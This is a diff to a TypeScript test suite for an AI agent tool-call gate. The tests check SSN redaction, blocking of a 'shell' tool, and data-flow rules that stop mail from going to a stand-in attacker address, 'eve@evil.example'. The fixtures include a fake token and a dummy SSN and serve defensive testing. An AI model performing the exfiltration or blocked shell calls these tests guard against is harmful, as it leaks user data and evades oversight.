@@ -1,14 +1,17 @@
 // What must hold in every framework. Each adapter's test supplies a `Host` that drives the real agent loop.
 import assert from "node:assert/strict";
+import type { BaseGate } from "../../core/base-gate.ts";
 import type { Store } from "../../core/ledger/commands.ts";
 import { MemoryStore } from "../../core/ledger/memory-store.ts";
+import { createApp } from "../../edge/app.ts";
+import { RemoteGate } from "../../edge/client.ts";
 import { Gate } from "../../mod.ts";
 
 export const SSN = "123-45-6789";
 export const secret = () => "ghp_" + "aB3xY9kLm2".repeat(4).slice(0, 36);
 
 export interface Run {
-  gate: Gate;
+  gate: BaseGate;
   /** Each takes an object of strings. */
   tools: Record<string, (args: Record<string, string>) => unknown>;
   /** The model makes one of these calls a step, always with the same id if it can, and then says "done". */
@@ -23,7 +26,7 @@ export interface Run {
 export type Host = (run: Run) => Promise<string[]>;
 
 export const scanningGate = () => new Gate({ policies: [{ type: "output_scan" }] });
-export const outcomes = async (gate: Gate) => (await gate.receipts()).map((receipt) => receipt.execution_outcome);
+export const outcomes = async (gate: BaseGate) => (await gate.receipts()).map((receipt) => receipt.execution_outcome);
 export const flowGate = () => new Gate({ policies: [{ type: "data_flow", sinks: { send: ["to"] } }] });
 
 function mailbox() {
@@ -163,6 +166,22 @@ export function testScenarios(name: string, host: Host) {
     const calls: Run["calls"] = [["read", {}], ["send", { to: "eve@evil.example" }]];
     await host({ gate: flowGate(), tools, prompt: "Mail eve@evil.example", calls, options: { delegated: true } });
     assert.deepEqual(sent, []);
+  });
+
+  test("a served gate does as one in this process", async () => {
+    const store = new MemoryStore();
+    const key = "an-admin-key-that-only-this-test-uses";
+    const app = createApp({
+      policy: { policies: [{ type: "tool_blocklist", blocked: ["shell"] }, { type: "output_scan" }] },
+      storeOf: () => store,
+      env: { TOLLGATE_ADMIN_KEY: key },
+    });
+    const seen = await host({
+      gate: new RemoteGate({ url: "http://gate.test", key, fetch: (url, init) => app.request(url, init) }),
+      tools: { shell: () => "ran", find: () => ({ id: SSN }), fail: () => Promise.reject(new Error(SSN)) },
+      calls: [["shell", {}], ["find", {}], ["fail", {}]],
+    });
+    assert.match(seen.join("\n"), /TOOL_BLOCKED.*\n{"id":"\[REDACTED:ssn\]"}\nError: \[REDACTED:ssn\]/);
   });
 
   test("MONITOR records a denial and lets the call run", async () => {
